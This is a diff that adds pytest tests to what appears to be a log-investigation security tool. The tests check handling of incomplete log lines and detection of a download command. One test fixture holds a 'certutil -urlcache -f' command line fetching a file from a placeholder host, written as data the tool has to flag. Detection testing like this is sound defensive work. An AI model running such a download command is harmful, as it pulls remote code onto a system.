@@ -80,3 +80,24 @@ async def test_a_proxy_that_hides_the_clients_is_stated(tmp_path, clients, said)
     log = write(tmp_path / "log", [access(client).strip() for client in clients])
     assumptions = (await investigated(log))["inputs"][0]["assumptions"]
     assert [said in each for each in assumptions] == ([True] if said else [])
+
+
+@pytest.mark.parametrize(
+    "line",
+    [
+        '{"@timestamp": "2025-03-11T12:00:00Z", "event.action": "connection", "message": "a"}',
+        '{"eventTime": "2025-03-11T12:00:00Z", "eventName": null, "awsRegion": "eu-west-1"}',
+    ],
+)
+async def test_an_action_without_its_fields_is_not_understood(tmp_path, line):
+    found = await investigated(write(tmp_path / "log", [line]))
+    assert found["headline"] == "These logs were not understood"
+
+
+async def test_the_command_behind_an_exported_connection_is_examined(tmp_path):
+    lines = [
+        "Timestamp,DeviceName,ActionType,RemoteIP,InitiatingProcessCommandLine",
+        "2025-03-11T12:00:00Z,pc1,ConnectionSuccess,203.0.113.9,certutil -urlcache -f http://a.b/c",
+    ]
+    found = await investigated(write(tmp_path / "log", lines))
+    assert "tool-downloaded" in {item["kind"] for item in found["evidence"] if item["alert"]}
